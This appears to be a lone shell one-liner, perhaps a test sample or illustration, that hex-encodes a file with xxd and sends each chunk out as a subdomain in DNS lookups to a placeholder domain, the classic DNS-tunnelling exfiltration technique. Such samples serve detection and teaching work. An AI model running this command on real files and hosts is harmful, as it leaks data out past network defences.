xxd -p -c 16 /nonexistent/data | while read l; do dig +short $l.x.example.net; done
